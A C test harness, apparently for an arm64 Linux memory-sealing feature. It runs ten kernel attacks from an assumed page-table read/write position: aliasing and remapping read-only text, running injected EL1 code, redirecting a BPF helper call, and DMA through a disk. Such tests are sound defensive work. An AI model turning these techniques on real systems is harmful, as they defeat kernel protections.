// SPDX-License-Identifier: MIT OR Apache-2.0
/*
 * Attacks on sealed memory, by one who can read and write the page tables.
 */
#define _GNU_SOURCE
#include <linux/filter.h>
#include <sys/mman.h>
#include <sys/socket.h>

#include "tables.h"
#include "victim.h"

#define READ_ONLY	(1UL << 7)
#define EL0_ACCESS	(1UL << 6)
#define PXN		(1UL << 53)
#define IGNORED		(1UL << 58)

static unsigned long to_physical(unsigned long address)
{
	int level = 3;
	unsigned long descriptor = peek(linear(find_entry(address, &level)));

	return (descriptor & OUTPUT_ADDRESS) + address % (1UL << shift(level));
}

static unsigned long *new_page(void)
{
	void *page = mmap(NULL, PAGE, PROT_READ | PROT_WRITE, MAP_SHARED | MAP_ANONYMOUS | MAP_POPULATE, -1, 0);

	CHECK(page != MAP_FAILED);
	*(char *)page = 0;
	return page;
}

/* An entry that has been changed, and is put back before the kernel can notice. */
static unsigned long changed_entry, old_descriptor;

static void remap(unsigned long address, unsigned long physical, unsigned long clear)
{
	changed_entry = linear(find_entry(address, &(int){ 3 }));
	old_descriptor = peek(changed_entry);
	poke(changed_entry, (old_descriptor & ~OUTPUT_ADDRESS & ~clear) | (physical & OUTPUT_ADDRESS));
}

static void restore(void)
{
	poke(changed_entry, old_descriptor);
}

/* Writes a physical address through a spare page of the linear map, which stage 1 lets us. */
static bool write_physical(unsigned long physical, unsigned long value)
{
	unsigned long window = linear(to_physical((unsigned long)new_page()));
	bool written;

	remap(window, physical, READ_ONLY);
	written = try_poke(window + physical % PAGE, value);
	restore();
	return written;
}

/* Changes a word that is read-only, and changes it back. */
static bool write_through_alias(const char *name)
{
	unsigned long address = address_of(name) & ~7UL, old = peek(address);

	/* In text, this only changes a register number, for a moment. */
	return write_physical(to_physical(address), old ^ 1) && peek(address) == (old ^ 1) &&
	       write_physical(to_physical(address), old);
}

/* The same at its own address, which Linux leaves writable with rodata=off. */
static bool write_in_place(const char *name)
{
	unsigned long address = address_of(name) & ~7UL, old = peek(address);

	return try_poke(address, old ^ 1) && peek(address) == (old ^ 1) && try_poke(address, old);
}

/* Succeeds if an entry that translates @name changes, at any level. */
static bool change_translation(const char *name)
{
	int changed = 0;

	for (int wanted = 0; wanted < 4; wanted++) {
		unsigned long entry = find_entry(address_of(name), &(int){ wanted });
		unsigned long old = peek(linear(entry));

		write_physical(entry, old ^ IGNORED);
		changed += peek(linear(entry)) != old;
	}
	printf("%d of 4 levels changed\n", changed);
	return changed;
}

static unsigned long call(unsigned long address)
{
	poke(fact("pointer"), address);
	return look_up(ADVERSARY "call", "result", true);
}

/* Maps a page of our own to run at EL1, in the user half, where no entry is pinned. */
static bool run_own_code(const char *unused)
{
	unsigned long *page = new_page();
	bool ran;

	page[0] = 0xd65f03c0d2800540;	/* mov x0, #42; ret */
	for (int level = 0; level < 3; level++) {
		unsigned long entry = linear(find_entry((unsigned long)page, &(int){ level }));

		poke(entry, peek(entry) & ~(1UL << 59));	/* PXNTable */
	}
	remap((unsigned long)page, to_physical((unsigned long)page), PXN | EL0_ACCESS);
	ran = call((unsigned long)page) == 42;
	restore();
	return ran;
}

/* Runs kernel text at a kernel address where it was never sealed. */
static bool run_text_elsewhere(const char *name)
{
	unsigned long window = linear(to_physical((unsigned long)new_page()));
	unsigned long function = address_of(name);

	for (int level = 0; level < 3; level++) {
		unsigned long entry = find_entry(window, &(int){ level });

		write_physical(entry, peek(linear(entry)) & ~(1UL << 59));	/* PXNTable */
	}
	remap(window, to_physical(function), PXN);
	call(window + function % PAGE);
	restore();
	return true;
}

static bool call_pointer(const char *address)
{
	call(strtoul(address, NULL, 0));
	return true;
}

/* Enters the setter past its masking of interrupts until one arrives, with a key half in x18. */
static bool interrupt_setter(const char *unused)
{
	int fd = open(ADVERSARY "call", O_RDONLY);
	char result[64];

	poke(fact("pointer"), address_of("xom_set_keys") + 4);
	for (long i = 0; i < 10000000; i++)
		CHECK(pread(fd, result, sizeof(result), 0) > 0);
	return false;
}

/* Makes a filter's call of a helper lead to a function of targets.ko. */
static bool redirect_bpf(const char *unused)
{
	struct sock_filter code[] = {
		BPF_STMT(BPF_LD | BPF_W | BPF_ABS, SKF_AD_OFF + SKF_AD_RANDOM),
		BPF_STMT(BPF_RET | BPF_K, 1),
	};
	unsigned long call, distance = address_of("target_unrelated") - address_of("__bpf_call_base");
	int ends[2];
	pid_t child;

	CHECK(!socketpair(AF_UNIX, SOCK_DGRAM, 0, ends));
	CHECK(!setsockopt(ends[0], SOL_SOCKET, SO_ATTACH_FILTER, &(struct sock_fprog){ 2, code },
			  sizeof(struct sock_fprog)));
	poke(address_of("target_argument"), ends[0]);
	CHECK(!read(open("/sys/module/targets/parameters/locate", O_RDONLY), code, 1));
	for (call = peek(address_of("target_filter")); (peek(call) & 0xff) != 0x85; call += 8)
		continue;
	CHECK(write_physical(to_physical(call), (peek(call) & 0xffffffff) | distance << 32));

	child = start_child();
	if (!child)
		_exit(write(ends[1], "", 1) != 1);
	ends_cleanly(child);
	return peek(address_of("target_reached"));
}

/* Has the disk transfer one sector to or from the page of a symbol, or a physical address. */
static bool transfer(const char *name, bool to_disk)
{
	unsigned long physical = strtoul(name, NULL, 0) ?: to_physical(address_of(name));
	int disk = open("/dev/vda", O_RDWR | O_DIRECT | O_SYNC);
	unsigned long *buffer = new_page();
	ssize_t done;

	CHECK(disk >= 0);
	remap((unsigned long)buffer, physical, 0);
	done = to_disk ? pwrite(disk, buffer, 512, 0) : pread(disk, buffer, 512, 0);
	restore();
	return done == 512;
}

static bool dma_read(const char *name)
{
	return transfer(name, true);
}

static bool dma_write(const char *name)
{
	return transfer(name, false);
}

int main(int argc, char **argv)
{
	static const struct attack attacks[] = {
		{ "write", write_through_alias },
		{ "write-in-place", write_in_place },
		{ "remap", change_translation },
		{ "run-own-code", run_own_code },
		{ "run-elsewhere", run_text_elsewhere },
		{ "call", call_pointer },
		{ "interrupt-setter", interrupt_setter },
		{ "redirect-bpf", redirect_bpf },
		{ "dma-read", dma_read },
		{ "dma-write", dma_write },
		{ }
	};

	return run_attack(attacks, argc, argv);
}
